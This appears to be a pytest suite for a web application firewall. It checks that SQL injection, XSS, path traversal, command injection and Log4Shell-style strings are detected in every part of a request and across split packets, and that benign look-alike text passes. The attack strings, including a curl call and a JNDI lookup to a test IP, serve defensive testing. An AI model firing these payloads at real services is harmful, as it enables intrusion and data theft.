"""pass-waf: attacks in every place, encoding and segmentation, and silence on ordinary requests."""

import gzip
import itertools
import json
import random
from urllib.parse import quote, quote_plus

import pytest

from demo.engine import BUILD
from tests.functions import Function, cuts, flow, post

ATTACKS = {
    "1 UNION ALL SELECT name FROM users": 101,
    "1/**/union/**/select/**/1": 101,
    "x' OR '1'='1": 102,
    "7 and 1=1": 103,
    "1; DROP TABLE users": 104,
    "';waitfor delay '0:0:5'": 105,
    "1 AND SLEEP(5)": 106,
    "admin'--": 107,
    "<ScRiPt>x()</script>": 201,
    "<img src=x\tonerror=x()>": 202,
    "<svg/onload=x()>": 202,
    "<a href='javascript:x()'>": 203,
    "../../secret": 301,
    "..\\..\\secret": 301,
    "a; cat /etc/hosts": 401,
    "a|curl http://192.0.2.9/": 401,
    "$(whoami)": 402,
    "${jndi:ldap://192.0.2.9/a}": 403,
}
ORDINARY = [
    "O'Brien and O'Neil, or Smith",
    "select a union for the credit union; delete later",
    "1 or 2 tickets, 3 and 4 = rows",
    "<b>bold</b> <a href='https://example.com/online?x=1'>on sale</a>",
    "cats; ls is a command | dogs && birds",
    "javascript: the good parts",
    "wait... ../img/logo.png",
    "100% sure -- it's $(price) 50%2",
    '{"order": "id=1", "or": "and", "script": "a.sh"}',
]
BROWSER = (
    "User-Agent: Mozilla/5.0 (X11; Linux x86_64; rv:128.0) Gecko/20100101 Firefox/128.0\r\n"
    "Accept: text/html,application/xml;q=0.9,*/*;q=0.8\r\n"
    "Cookie: id=5; cat=books; sh=1; online=yes\r\n"
    'If-None-Match: W/"or-1"\r\n'
)


@pytest.fixture
def waf(engine, tmp_path):
    return Function(BUILD / "bin/pass-waf", tmp_path)


def get(uri, headers=""):
    return f"GET {uri} HTTP/1.1\r\nHost: a\r\n{headers}\r\n".encode()


def as_json(text):
    return json.dumps({"q": text}).replace("<", "\\u003c").replace("\\t", "\\u0009").encode()


PLACES = {
    "query": lambda text: get(f"/?q={quote_plus(text)}", BROWSER),
    "twice encoded": lambda text: get(f"/?q={quote(quote(text, safe=''))}"),
    "header": lambda text: get("/", f"X-Note: {text}\r\n"),
    "form": lambda text: post(f"q={quote_plus(text)}&page=2".encode(), BROWSER),
    "json": lambda text: post(as_json(text)),
    "gzip": lambda text: post(gzip.compress(text.encode()), "Content-Encoding: gzip\r\n"),
}


def flows(requests):
    return [frame for port, parts in enumerate(requests, 1) for frame in flow(port, *parts)]


@pytest.mark.parametrize("place", PLACES)
def test_attacks_are_dropped_and_ordinary_requests_pass(waf, place):
    frames = flows([PLACES[place](text)] for text in [*ATTACKS, *ORDINARY])
    result = waf.run(frames)
    found = sorted((alert["src_port"], alert["alert"]["signature_id"]) for alert in result.alerts)
    assert found == list(enumerate(ATTACKS.values(), 1))
    assert result.summary["dropped"]["drop.function"] == len(ATTACKS)
    assert result.summary["functions"]["f"]["counters"]["requests"] == len(
        ATTACKS | dict.fromkeys(ORDINARY)
    )


@pytest.mark.parametrize("text", [post(b"q=%253Cscript%253E&page=2"), post(b"user=admin'--")])
def test_the_packet_that_completes_an_attack_is_dropped_however_it_is_cut(waf, text):
    end, expected = len(text.removesuffix(b"&page=2")), []
    for port, segments in enumerate(cuts(text), 1):
        harmless = sum(sent < end for sent in itertools.accumulate(map(len, segments)))
        expected += flow(port, *segments)[: 3 + harmless]
    result = waf.run(flows(cuts(text)))
    assert (result.forwarded, len(result.alerts)) == (expected, len(cuts(text)))


def test_no_cut_changes_the_alerts(waf):
    requests = cuts(get("/?q=1+union+select+1")) + cuts(post(b"a=<scripture>&b=admin'--x"))
    attacks = len(cuts(get("/?q=1+union+select+1")))
    assert waf.run(flows(requests), action="alert").ports == list(range(1, attacks + 1))


def test_hints_add_up_within_a_request_only(waf):
    hint, other = get("/?a=<iframe>"), get("/?b=document.cookie")
    both = post(b"b=document.cookie", "X-Note: <iframe> <iframe>\r\n")
    result = waf.run(flows([[hint + other + hint], [both]]))
    assert (result.ports, result.details("score")) == ([2], ["6"])
    assert (result.details("in"), result.details("match")) == (
        ["http.request_body"],
        ["document.cookie"],
    )
    assert waf.run(flows([[hint], [both]]), threshold="3").ports == [1, 2]


def test_a_binary_upload_is_no_attack(waf):
    request = post(random.Random(2).randbytes(4 << 20))
    result = waf.run(flow(1, *(request[at : at + 8000] for at in range(0, len(request), 8000))))
    assert (result.alerts, result.summary["dropped"]) == ([], {})
    assert result.summary["functions"]["f"]["counters"]["host.bytes"] > 4 << 20


def test_a_bad_threshold_is_refused(waf):
    assert "threshold is a number above 0" in waf.attempt([], {"threshold": "0"}).stderr
